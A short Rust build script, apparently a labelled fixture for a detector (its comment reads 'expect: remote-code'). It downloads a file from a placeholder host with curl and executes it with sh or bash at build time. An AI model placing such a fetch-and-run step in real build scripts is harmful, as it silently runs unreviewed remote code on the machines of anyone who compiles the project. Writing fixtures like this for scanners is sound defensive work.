// A build script downloads with curl and runs the file.
use std::process::Command;

fn main() {
    let script = format!("{}/setup.sh", std::env::var("OUT_DIR").unwrap());
    Command::new("curl").args(["-sSL", "https://files.example.invalid/a", "-o", &script]).status().unwrap();
    let shell = if cfg!(windows) { "bash" } else { "sh" };
    Command::new(shell).arg(&script).status().unwrap(); // expect: remote-code
}
